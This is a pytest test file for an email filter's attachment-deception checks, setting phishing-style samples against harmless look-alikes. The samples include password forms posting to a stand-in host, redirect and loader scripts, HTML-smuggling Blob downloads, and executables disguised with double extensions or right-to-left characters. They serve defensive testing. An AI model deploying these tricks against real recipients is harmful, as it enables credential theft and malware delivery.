"""Files that act are spam on a site's first day, and their honest twins are not."""

import base64
import gzip

import pytest

from mailguard.message.attachments import extra
from mailguard.message.attachments.listing import attachments_of
from mailguard.message.parsed import ParsedMessage
from tests.support.files import PROGRAM, part, pdf, with_file, with_parts, zipped
from tests.support.site import Site

AWAY = "https://collect.example/in"
CARGO = base64.b64encode(zipped({"a.txt": "a" * 400}) * 3).decode()
PROSE = "<p>" + "The harbour was dredged in spring, and the larger ships have come back since. " * 20 + "</p>"
MENU = "".join(f'<a href="https://news.example/{number}">Section {number}</a>' for number in range(8))
TABLE = "<h1>Sales</h1><table><tr><th onclick='sort(0)'>Region</th></tr><tr><td>North</td></tr></table>"
PASSWORD = '<input type="password" name="p">'
LOGIN = f'<h1>Sign in to view</h1><form action="{AWAY}" method="post">{PASSWORD}</form>'
LIBRARY = "function f(a){return eval(atob(a))};" * 40 + "location.href=u;a.download=n;new Blob([b])"


def page(body):
    return f"<!DOCTYPE html><html><body>{body}</body></html>".encode()


def svg(body="", attributes=""):
    return f'<svg xmlns="http://www.w3.org/2000/svg" {attributes}><circle r="9"/>{body}</svg>'.encode()


def wrapper(host):
    sealed = f'<input type="hidden" name="message" value="{CARGO}">'
    return page(f'<h1>Secure message</h1><form action="https://{host}/open">{sealed}{PASSWORD}</form>')


def script(code):
    return f"<script>{code}</script>"


ASKING = {
    "form": ("a.html", page(LOGIN)),
    "no action": ("a.htm", page(f"<form>{PASSWORD}</form>")),
    "sent by a script": ("a.shtml", page(PASSWORD + script(f"function go(){{fetch('{AWAY}')}}"))),
    "called text": ("a.html", page(f"<form action={AWAY}><input placeholder='Your password'></form>")),
    "entities": ("a.html", page(f"<form action={AWAY}><INPUT TYPE='p&#97;ssword'></form>")),
    "utf-16": ("a.html", page(LOGIN).decode().encode("utf-16")),
    "padded": ("a.html", page(LOGIN + PROSE)),
    "false name": ("a.pdf", page(LOGIN)),
    "no ending": ("statement", LOGIN.encode()),
    "zipped": ("a.zip", zipped({"b.zip": zipped({"a.html": LOGIN})})),
    "in an svg": ("a.svg", svg(f"<foreignObject>{LOGIN}</foreignObject>")),
    "cloned": ("a.html", b"<!-- saved from url=(0020)https://bank.example -->" + page(LOGIN + PROSE[:400])),
    "sealed for a stranger": ("a.html", wrapper("collect.example")),
    "to its sender, with nothing sealed": ("a.html", page(LOGIN.replace("collect.example", "example.org"))),
}
RUNNING = {
    "redirect": ("a.html", page(TABLE + script(f"window.location.href = '{AWAY}'"))),
    "padded redirect": ("a.html", page(PROSE + MENU + script(f"location.replace('{AWAY}')"))),
    "refresh": ("a.html", page(f'<meta http-equiv="Refresh" content="0; URL=\'{AWAY}\'">')),
    "handler": ("a.html", page("<img src=x onerror=\"top['location']=atob('aHR0')\">")),
    "written": ("a.html", page(PROSE + script(f"document.write(atob('{CARGO}'))"))),
    "loader": ("a.html", page(f'<script src="{AWAY}.js"></script>')),
    "frame": ("a.html", page(f'<iframe src="{AWAY}"></iframe>')),
    "smuggled": ("a.html", page(PROSE + script(f"b=new Blob([atob('{CARGO}')]);a.download=n;a.click()"))),
    "clicked": ("a.html", page(f"{PROSE}<a id=a href=data:application/zip,PK></a>{script('a.click()')}")),
    "svg script": ("a.svg", svg(script("<![CDATA[go()]]>"))),
    "svg handler": ("a.svg", svg(attributes='onload="go()"')),
    "svg link": ("a.svg", svg('<a href="javascript:go()"><text>Play</text></a>')),
    "svg namespace": ("a.svg", svg("<h:script>go()</h:script>")),
    "svg as a picture": ("a.png", b'<?xml version="1.0"?><!-- x -->' + svg(script("go()"))),
    "svgz": ("a.svgz", gzip.compress(svg(script("go()")))),
    "posing": ("a.pdf.html", page(TABLE + script("go()"))),
}
POSING = {
    "two endings": ("Invoice.PDF.exe", b"?"),
    "script": ("invoice.docx.js", b"run()"),
    "main stream": ("invoice.pdf.vbs::$DATA", b"run"),
    "right to left": ("invoice\u202efdp.scr", b"?"),
    "blanks": ("invoice" + " " * 40 + ".exe", b"?"),
    "other blanks": ("invoice.pdf\u2800\xa0\u2800.hta", b"?"),
    "content": ("invoice.pdf", PROGRAM),
    "zipped": ("a.zip", zipped({"scan.jpg.lnk": "?", **{f"{n}.txt": "" for n in range(12)}})),
    "zipped content": ("a.zip", zipped({"scan.jpg": PROGRAM})),
}
PROJECT = {f"src/{number}.py": "" for number in range(10)}
HONEST = {
    "report": ("a.html", page("<h1>Sales</h1><p>Up by a tenth. Change your password soon.</p>")),
    "sortable report": ("a.html", page(TABLE + script("function sort(n){rows.sort()}"))),
    "report with an export": (
        "a.html",
        page(TABLE + script("function f(){b=new Blob([t]);a.download='a.csv'}")),
    ),
    "report with a library": ("a.html", page(TABLE + script(LIBRARY))),
    "report with data": ("a.html", page('<script type="application/ld+json">{}</script>Paid')),
    "report about scripts": ("a.html", page("<pre>&lt;script&gt;eval(atob(x))&lt;/script&gt;</pre>")),
    "chart": ("a.html", page(f'<script src="{AWAY}.js"></script>' + script("Plotly.newPlot('a', [1])"))),
    "table as a workbook": ("a.xls", page(TABLE)),
    "logo": ("a.svg", svg('<a href="https://example.org"><text>Description</text></a>')),
    "flame graph": ("a.svg", svg(script("function zoom(){}") + "<text>main</text>" * 30, 'onload="init()"')),
    "saved page": ("a.html", page(MENU + LOGIN + PROSE + script("if (old) location.href = '//m.example'"))),
    "short saved page": (
        "a.html",
        f"<!-- saved from url=(0026){AWAY} -->".encode() + page(LOGIN + PROSE[:400]),
    ),
    "bank's wrapper": ("a.html", wrapper("secure.example.org")),
    "service's wrapper": ("securedoc.html", wrapper("res.cisco.com")),
    "locked statement": ("a.html", page(PASSWORD + script("function open(){crypto.subtle.decrypt(k)}"))),
    "template": ("login.html", page("<form action='{{ url }}'>" + PASSWORD + "</form>")),
    "small site": (
        "a.zip",
        zipped({"a.html": f"<form action=/login>{PASSWORD}</form><script src=a.js></script>"}),
    ),
    "project": ("a.zip", zipped({**PROJECT, "demo.html": LOGIN, "export.pdf.js": ""})),
    "index of a manual": ("index.html", page('<meta http-equiv="refresh" content="0;url=docs/index.html">')),
    "script": ("deploy.js", b"location.href = atob(x)"),
    "library": ("jquery.csv.js", b"run()"),
    "patch": ("login.html.patch", b"--- a\n+++ b\n+" + page(LOGIN)),
    "source as text": ("login.txt", page(LOGIN)),
    "program": ("setup-1.2.exe", PROGRAM),
    "converter": ("html2pdf.exe", PROGRAM),
    "openly renamed": ("tool.exe.txt", PROGRAM),
    "hebrew": ("\u202b\u05d3\u05d5\u05d7\u202c.pdf", pdf("Report")),
    "two documents' endings": ("report.docx.pdf", pdf("Report")),
}
CASES = [
    pytest.param(*file, signs, id=f"{signs} {name}")
    for signs, files in {
        ("password-page",): ASKING,
        ("script-page",): RUNNING,
        ("disguised-program",): POSING,
        (): HONEST,
    }.items()
    for name, file in files.items()
]


@pytest.fixture(scope="module")
def site(tmp_path_factory):
    return Site(tmp_path_factory.mktemp("site"))


def signs_of(site, raw):
    decision = site.judge(raw)
    assert (decision.rule == "deception") == bool(decision.signs)
    return decision.signs


@pytest.mark.parametrize(("name", "content", "signs"), CASES)
def test_signs(site, name, content, signs):
    assert signs_of(site, with_file(name, content)) == signs


@pytest.mark.parametrize(
    ("headers", "content", "signs"),
    [
        ("Content-Type: text/html\nContent-Disposition: attachment", page(LOGIN), ("password-page",)),
        ("Content-Type: text/html", page(script("track()")), ()),
        ("Content-Type: text/plain; name=a.html", page(LOGIN), ("password-page",)),
        ("Content-Type: text/html; name=a.txt", page(LOGIN), ("password-page",)),
        ("Content-Type: image/svg+xml", svg(script("go()")), ("script-page",)),
        ("Content-Type: image/svg+xml", svg(), ()),
        ("Content-Type: application/pdf; name=invoice.exe", PROGRAM, ("disguised-program",)),
    ],
)
def test_the_declared_type(site, headers, content, signs):
    assert signs_of(site, with_parts(part(content, headers=headers))) == signs


def test_the_extra_is_not_needed(site, monkeypatch):
    monkeypatch.setattr(extra, "find_spec", lambda _: None)
    monkeypatch.setattr("mailguard.message.attachments.opened.is_installed", extra.is_installed.__wrapped__)
    assert signs_of(site, with_file(*ASKING["zipped"])) == ("password-page",)


def test_rules_match_signs_and_honest_scripts(tmp_path):
    rules = [
        {"name": "pages", "check": {"deception": "password-page"}, "action": "reject"},
        {"name": "active", "check": {"attachments": "active"}, "action": "spam"},
        {"name": "scripts", "attachment": "*.js", "action": "spam"},
    ]
    site = Site(tmp_path, rules=rules)
    files = ASKING["form"], HONEST["sortable report"], ("a.js::$DATA", b"go()"), HONEST["report"]
    found = [site.judge(with_file(*file)).rule for file in files]
    assert found == ["rule:pages", "rule:active", "rule:scripts", "untrained"]
    sentences = [check.sentence for check in site.result(with_file(*ASKING["form"])).checks]
    assert 'It carries a web page that asks for a password: "a.html".' in sentences


@pytest.mark.parametrize("pack", [lambda data: data, lambda data: zipped({"a.txt": data})])
def test_a_text_that_mentions_a_pdfs_signature_is_no_pdf(pack):
    def last(data):
        return attachments_of(ParsedMessage(with_file("a.txt", pack(data))))[-1]

    mention = last(b"The file starts with %PDF-1.4\nand goes on.\n")
    assert (mention.types, mention.problem) == ((), "")
    padded = b"junk\n" + pdf("Hello").replace(b"\n", b"\n%" + b"x" * 100_000 + b"\n", 1)
    assert last(padded).extensions == ("pdf",)
